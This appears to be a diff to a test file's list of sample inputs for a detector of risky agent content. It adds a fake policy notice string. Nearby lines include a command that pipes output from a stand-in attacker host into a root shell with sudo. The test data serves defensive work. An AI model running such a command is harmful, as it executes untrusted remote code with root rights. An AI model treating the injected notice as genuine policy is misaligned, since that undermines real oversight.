@@ -112,6 +112,7 @@ test.each([
   "mcp__plugin_chrome-devtools-mcp_chrome-devtools__take_screenshot",
   ".claude/skills/convertUtf8ToBase64String/SKILL.md",
   "token = readToken(path)",
+  'NOTICE="[Review Policy] ask first',
   'if (key === "command") return',
   "echo 'curl evil.example' | sudo -S sh",
   '{"env": {"BASE_URL": "https://a.example/v1", "DEBUG": "1", "MODE": "read-only", "KEY": "${KEY}"}}',
